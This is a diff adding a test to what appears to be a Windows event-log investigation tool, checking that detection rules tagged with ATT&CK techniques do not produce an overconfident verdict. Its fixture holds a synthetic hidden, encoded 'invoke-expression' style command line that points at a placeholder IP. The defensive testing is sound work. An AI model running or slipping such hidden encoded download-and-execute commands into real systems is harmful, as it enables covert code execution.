@@ -33,4 +33,23 @@ describe('the hearing of a host', () => {
     const created = security(4720, second, { TargetUserName: 'defaultuser0', SubjectUserSid: 'S-1-5-18' });
     expect((await verdictOn([created], { EventID: 4720 })).label).toBe(label);
   });
+
+  it('makes no chain of two commands, though three malicious findings rest on them', async () => {
+    const rule = (title, tags, marks) => {
+      const detection = { selection: { 'CommandLine|contains': marks }, condition: 'selection' };
+      return dump({ title, level: 'medium', tags, logsource: { product: 'windows', service: 'security' }, detection });
+    };
+    const rules = scratch({
+      'first.yml': rule('First', ['attack.execution', 'attack.t1059'], ['first']),
+      'second.yml': rule('Second', ['attack.discovery', 'attack.t1082'], ['second']),
+      'both.yml': rule('Both', ['attack.collection', 'attack.t1005'], ['first', 'second']),
+    });
+    const image = 'C:\\Users\\Public\\tool.exe';
+    const command = (mark) => `tool.exe ${mark} -w hidden -enc ${'SQBFAFgA'.repeat(8)} http://192.0.2.7/a`;
+    const log = writeEvtx(['first', 'second'].map((mark, at) => processStart(at, image, command(mark))));
+    const investigate = await investigator([rules]);
+    const { findings, verdict } = await investigate(scratch({ log }));
+    expect(findings.filter(({ panel }) => panel.convergence.label === 'MALICIOUS').length).toBeGreaterThanOrEqual(3);
+    expect(verdict.label).toBe('UNCERTAIN');
+  });
 });
